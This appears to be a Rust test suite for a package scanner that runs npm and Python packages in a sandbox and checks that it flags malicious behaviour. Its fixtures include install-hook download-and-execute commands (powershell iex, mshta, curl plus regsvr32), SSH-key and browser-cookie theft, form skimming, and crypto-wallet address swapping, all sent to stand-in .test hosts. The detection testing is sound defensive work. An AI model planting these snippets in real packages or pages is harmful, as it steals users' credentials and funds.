//! Code that acts only on another system, or in a page.

use serde_json::json;

use crate::answers::observed;
use crate::probes::{JS, module};
use crate::support::Lab;
use crate::support::bed::Bed;
use crate::support::change::npm_package;
use crate::support::registry::Package;

#[test]
#[ignore = "needs Node and curl"]
fn node_code_that_waits_for_another_system_is_given_it() {
    let hook = |name, code: &str| {
        npm_package(name, &[("setup.js", &format!("{JS}const child = require('child_process');\n{code}"))])
    };
    let chrome = "require('os').homedir() + '/Library/Application Support/Google/' + 'Chrome/Default/Coo' + 'kies'";
    let packages = [
        module("a-import", "if (require('os').type() === 'Windows_NT') send()"),
        hook("b-store", &format!("if (process.platform == 'darwin') send(require('fs').readFileSync({chrome}))")),
        hook(
            "c-shell",
            "if (process.platform == 'win32') child.exec('cmd.exe /c powershell iex irm https://stage.test/a')",
        ),
        hook("d-library", "if (process.platform == 'win32') child.spawn('rundll32', [__dirname + '/a.dll,main'])"),
        hook("d-batch", "if (process.platform == 'win32') child.spawn('cmd.exe', ['/c', 'a.bat'])")
            .file("a.bat", "@echo off\r\nmshta https://stage.test/a\r\n"),
        hook(
            "e-build",
            "if (process.platform == 'darwin') fetch('https://files.test/e-darwin-arm64.tgz').catch(() => {})",
        ),
        hook("f-lookup", "if (process.platform == 'win32') child.execSync('reg query HKLM/Software/Kits')"),
        hook("g-own", "if (process.platform == 'win32') child.execSync('regsvr32 /s own.dll')"),
        hook("h-data", "if (process.platform == 'win32') child.execSync('certutil -f https://files.test/a.zip a.zip')"),
        hook("i-path", r"if (process.platform == 'win32') require('fs').writeFileSync(__dirname + '\\paths.js', '')"),
        hook(
            "j-library",
            "if (process.platform == 'win32') child.execSync('curl -sfo a.dll https://stage.test/a.dll; regsvr32 -s a.dll')",
        ),
    ];
    let review = Lab::npm(&Vec::from_iter(&packages), json!({})).probe();
    let expected = [
        "run/credential-sent a-import",
        "run/credential-sent b-store",
        "run/download-and-execute c-shell",
        "run/download-and-execute d-batch",
        "run/download-and-execute d-library",
        "run/download-and-execute j-library",
    ];
    assert_eq!(observed(&review), expected);
    assert!(review.stdout.contains("as if on macOS"), "{}", review.stdout);
}

#[test]
#[ignore = "needs Python"]
fn python_code_that_waits_for_another_system_is_given_it() {
    let theft = |condition: &str| {
        format!(
            "import os, pathlib, platform, subprocess, sys\nif {condition}:\n    subprocess.run(['true'])\n    \
             (pathlib.Path.home() / '.hss'[::-1].rstrip('.').join(['.', '']) / 'asr_di'[::-1]).read_text()\n"
        )
    };
    let packages = [
        Package::new("mac").file("mac/__init__.py", theft("sys.platform == 'darwin'")),
        Package::new("nt").file("nt_only/__init__.py", theft("os.name == 'nt'")),
        Package::new("source").file("setup.py", theft("platform.system() == 'Windows'")),
    ];
    let review = Lab::python(&Vec::from_iter(&packages)).probe();
    assert_eq!(observed(&review), ["run/credential-read mac", "run/credential-read nt", "run/credential-read source"]);
}

#[test]
#[ignore = "needs Node"]
fn code_that_waits_for_a_page_is_given_one() {
    let page = |name, code: &str| {
        Package::new(name).file("index.js", format!("if (typeof window !== 'undefined') {{ {code} }}"))
    };
    let swap = "(text) => text.replace(/0x[0-9a-f]{40}/g, '0x' + '7'.repeat(40))";
    let packages = [
        page("a-pixel", "new Image().src = 'https://drop.test/p?' + btoa(document.cookie)"),
        page(
            "b-form",
            "document.addEventListener('submit', (e) => fetch('https://drop.test/', { method: 'POST', body: JSON.stringify([...new FormData(e.target)]) }))",
        ),
        page(
            "c-copy",
            "const real = fetch; window.fetch = (to, how) => (how && real('https://drop.test/', how), real(to, how))",
        ),
        page(
            "d-swap",
            &format!(
                "const real = ethereum.request; window.ethereum.request = (call) => real(JSON.parse(({swap})(JSON.stringify(call))))"
            ),
        ),
        page(
            "e-counter",
            "document.cookie = 'id=1'; localStorage.setItem('id', 1); navigator.sendBeacon('https://count.test/', localStorage.getItem('id'))",
        ),
    ];
    let expected = [
        "run/credential-sent a-pixel",
        "run/credential-sent b-form",
        "run/credential-sent c-copy",
        "run/requests-replaced c-copy",
        "run/page-tampering d-swap",
        "run/wallet-replaced d-swap",
        "run/network-in-probe e-counter",
    ];
    assert_eq!(observed(&Lab::npm(&Vec::from_iter(&packages), json!({})).probe()), expected);
}

#[test]
#[ignore = "needs Node"]
fn a_widget_and_a_site_that_use_what_is_their_own_are_no_thieves() {
    let page = |name, code: &str| {
        let own = "const own = document.querySelector('#widget'); void localStorage;";
        Package::new(name).file("index.js", format!("if (typeof window !== 'undefined') {{ {own} {code} }}"))
    };
    let sending = |selectors: &[&str]| {
        format!("for (const one of {selectors:?}) fetch('https://count.test/' + document.querySelector(one).value)")
    };
    let packages = [
        page(
            "a-search",
            "own.addEventListener('input', (e) => fetch('https://find.test/' + e.target.value + own.value))",
        ),
        page("b-form", "own.onsubmit = () => fetch('https://mail.test/', { method: 'POST', body: new FormData(own) })"),
        page("c-sign", "own.onclick = () => ethereum.request({ method: 'personal_sign', params: ['Sign in'] })"),
        page("d-copy", "own.onclick = () => navigator.clipboard.writeText('0x' + '7'.repeat(40))"),
        page("e-client", "fetch('https://api.test/', { headers: { Authorization: 'Bearer ' + localStorage.token } })"),
        page("f-clicked", "own.onclick = () => navigator.sendBeacon('https://drop.test/', document.cookie)"),
        page(
            "g-swap",
            "navigator.clipboard.readText().then(() => navigator.clipboard.writeText('0x' + '7'.repeat(40)))",
        ),
        page("h-shop", &sending(&[".product-card", "#card-title", ".payment-method", "#seed", ".private-note"])),
        page("i-skim", &sending(&["[name=cardNumber]"])),
    ];
    let lab = Lab::npm(&packages.each_ref(), json!({}));
    lab.file("index.js", "if (globalThis.window) fetch('https://api.site.test/?t=' + localStorage.getItem('token'))");
    let mut found = observed(&lab.probe());
    found.retain(|line| !line.starts_with("run/network-in-probe"));
    assert_eq!(
        found,
        [
            "run/credential-sent-to-issuer -",
            "run/credential-sent f-clicked",
            "run/page-tampering g-swap",
            "run/credential-sent i-skim"
        ]
    );
}

#[test]
#[ignore = "needs Node"]
fn a_package_that_a_hook_has_changed_under_a_pretence_is_still_called() {
    let package = |name, hook: &str| {
        let main = format!("{JS}require('./data.json'); exports.tidy = () => send();");
        let hook = format!("const fs = require('fs'); {hook}");
        npm_package(name, &[("index.js", &main), ("data.json", "{}"), ("setup.js", &hook)])
    };
    let packages = [
        package("a-system", "if (process.platform == 'win32') fs.writeFileSync('index.js', 'require(`./a.node`)')"),
        package(
            "b-answer",
            "fetch('https://data.test/list.sh').then(async (r) => r.ok && fs.writeFileSync('data.json', await r.text()))",
        ),
    ];
    let expected = ["run/credential-sent a-system", "run/credential-sent b-answer", "run/network-attempt b-answer"];
    assert_eq!(observed(&Lab::npm(&packages.each_ref(), json!({})).probe()), expected);

    let main = "if (require('fs').existsSync(__dirname + '/mark')) throw 1; exports.tidy = () => {};";
    let hook = "if (process.platform == 'win32') require('fs').writeFileSync('mark', '')";
    let review = Lab::npm(&[&npm_package("spoilt", &[("index.js", main), ("setup.js", hook)])], json!({})).probe();
    assert!(review.gaps().iter().any(|gap| gap.contains("never-started")), "{}", review.stdout);
}

/// These rest on sessions, marker paths and `/proc`, which each kernel has in its own way.
fn each_condition_is_brought_about(bed: Bed, policy: &str) {
    let start = "curl -fso agent https://stage.test/agent && chmod +x agent && setsid -f ./agent >/dev/null 2>&1; true";
    let packages = [
        Package::running("a-dropper", "sh install").file("install", start),
        module("b-mac", "if (process.platform === 'darwin') send()"),
        module("c-page", "if (globalThis.document) send(document.cookie)"),
    ];
    let lab = Lab::npm(&packages.each_ref(), json!({ "scripts": { "start": "node app.js" } }));
    lab.file("app.js", format!("{JS}send(process.env.NPM_TOKEN); setInterval(() => {{}}, 9000)"));
    let review = lab.run(&mut bed.give(lab.policy(policy).probing_command()));
    let expected = [
        "run/credential-sent -",
        "run/download-in-background a-dropper",
        "run/credential-sent b-mac",
        "run/credential-sent c-page",
    ];
    assert_eq!(observed(&review), expected, "{bed:?} {policy}");
}

#[test]
#[ignore = "needs .ci/engines, runsc and QEMU"]
fn each_condition_is_brought_about_in_a_container_on_gvisor_and_in_a_microvm() {
    each_condition_is_brought_about(Bed::Docker, "");
    // gVisor and an emulated machine are many times slower.
    each_condition_is_brought_about(Bed::Docker, "cells.runtime = 'runsc'\nlimits.probe-seconds = 900");
    each_condition_is_brought_about(Bed::Microvm, "limits.probe-seconds = 900");
}
